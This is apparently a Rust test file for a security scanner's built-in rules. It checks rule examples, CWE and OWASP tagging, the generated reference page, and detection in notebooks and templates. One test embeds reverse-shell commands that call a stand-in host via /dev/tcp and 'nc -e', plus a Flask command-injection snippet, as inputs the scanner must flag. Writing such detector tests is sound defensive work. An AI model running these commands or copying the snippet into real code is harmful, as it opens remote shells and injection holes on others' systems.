//! The built-in rules: their examples, their metadata and their reference page.

use agentsec_engine::{pack, testing};
use agentsec_rules::Rules;
use agentsec_sdk::{File, Rule, Setup};

const REFERENCE: &str = "../../docs/reference/rules.md";
const INTRODUCTION: &str = "\
# Built-in rules

This page is generated from `plugins/packs/rules` and `plugins/actions`, where each rule also has flawed and safe
examples. To refresh it, run `UPDATE_DOCS=1 cargo test -p agentsec-rules`.

`agentsec rule list` names the rules of every plugin, and `agentsec rule explain ID` describes one. The JavaScript rules
also run on TypeScript, and the Java rules on Kotlin. [Taint analysis](../concepts/taint.md) says how data is followed.
";

fn rules() -> Vec<Rule> {
    agentsec_sdk::testing::start::<Rules>(&Setup::default()).unwrap().1.rules
}

#[test]
fn each_rule_flags_its_flawed_examples_and_spares_its_safe_ones() {
    let faults = testing::check_own_examples(&pack::read(&["specs", "shared", "rules"]).unwrap()).unwrap();
    assert!(faults.is_empty(), "{}", faults.join("\n"));
}

#[test]
fn each_rule_has_a_cwe_and_one_owasp_id() {
    for rule in rules() {
        let is_tagged = matches!(&rule.tags[..], [cwe, .., owasp] if cwe.starts_with("CWE-") && owasp.starts_with('A') && owasp.ends_with(":2025"));
        assert!(is_tagged, "{}: {:?}", rule.id, rule.tags);
    }
}

#[test]
fn the_reference_is_current() {
    let group = |rule: &Rule| rule.id.split('.').next().unwrap_or_default().to_owned();
    testing::check_reference(REFERENCE, INTRODUCTION, rules(), group).unwrap();
}

#[test]
fn the_rules_reach_a_notebooks_shell_commands_and_written_files() {
    let (rules, _) = agentsec_sdk::testing::start::<Rules>(&Setup::default()).unwrap();
    let injection = "import os\nfrom flask import request\nos.system(request.args['a'])";
    for (cell, expected) in [
        ("%%bash\nsh -i >& /dev/tcp/host.example/9", "malicious.shell-reverse-shell"),
        ("!nc -e sh host.example 9", "malicious.shell-reverse-shell"),
        (&format!("%%writefile app.py\n{injection}"), "python.command-injection"),
    ] {
        let text = serde_json::json!({ "cells": [{ "cell_type": "code", "source": cell }] }).to_string();
        let findings = agentsec_engine::testing::scan_alone(&rules, &File::new("a.ipynb", &text)).unwrap().findings;
        assert_eq!(findings.iter().map(|finding| &finding.rule_id).collect::<Vec<_>>(), [expected], "{cell}");
    }
}

#[test]
fn the_rules_reach_the_code_in_templates() {
    testing::check_examples::<Rules>("tests/templates".as_ref()).unwrap();
}

#[test]
fn javas_rules_apply_to_kotlin() {
    testing::check_examples::<Rules>("tests/kotlin".as_ref()).unwrap();
}
